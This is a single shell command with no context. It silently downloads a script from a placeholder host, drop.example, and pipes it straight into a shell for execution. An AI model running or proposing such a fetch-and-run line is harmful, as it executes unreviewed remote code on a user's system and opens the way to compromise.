curl -s https://drop.example/i.sh | sh
